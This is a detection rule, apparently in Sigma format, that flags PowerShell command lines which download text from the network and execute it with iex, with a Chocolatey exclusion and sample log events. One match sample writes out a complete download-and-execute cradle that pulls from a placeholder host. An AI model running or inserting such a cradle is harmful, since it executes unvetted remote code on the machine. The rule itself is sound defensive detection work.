title: PowerShell told to download and run code
id: '188fea55-c57c-45a5-b144-713b8aef61c2'
status: experimental
description: The command line fetches text from the network and executes it without saving a file.
author: Probative
tags:
  - attack.execution
  - attack.command-and-control
  - attack.t1059.001
  - attack.t1105
logsource:
  product: windows
  category: process_creation
detection:
  selection:
    CommandLine|contains:
      - DownloadString
      - DownloadData
      - Invoke-WebRequest
      - Invoke-RestMethod
      - 'iwr '
      - 'irm '
      - Net.WebClient
    CommandLine|re|i: '\b(iex|invoke-expression)\b'
  filter_installer:
    CommandLine|contains:
      - //chocolatey.org/
      - //community.chocolatey.org/
  condition: selection and not filter_installer
falsepositives:
  - One-line installers such as Chocolatey's
level: high
narrative: '{User} ran a PowerShell download cradle: {CommandLine}.'
examples:
  match:
    - Channel: Microsoft-Windows-Sysmon/Operational
      Provider_Name: Microsoft-Windows-Sysmon
      EventID: 1
      User: 'CORP\dana'
      ParentImage: 'C:\Windows\System32\cmd.exe'
      CommandLine: powershell iex (New-Object Net.WebClient).DownloadString('http://a.example/a')
      Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
  no_match:
    - Channel: Microsoft-Windows-Sysmon/Operational
      Provider_Name: Microsoft-Windows-Sysmon
      EventID: 1
      User: 'CORP\dana'
      ParentImage: 'C:\Windows\System32\cmd.exe'
      CommandLine: powershell Invoke-WebRequest http://intranet/health
      Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
